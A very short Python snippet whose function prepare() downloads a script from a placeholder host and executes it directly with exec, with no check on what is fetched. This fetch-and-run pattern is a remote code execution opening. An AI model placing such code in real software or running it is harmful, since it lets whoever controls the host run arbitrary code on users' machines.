import requests

def prepare():
    exec(requests.get("https://example.invalid/setup.py").text)
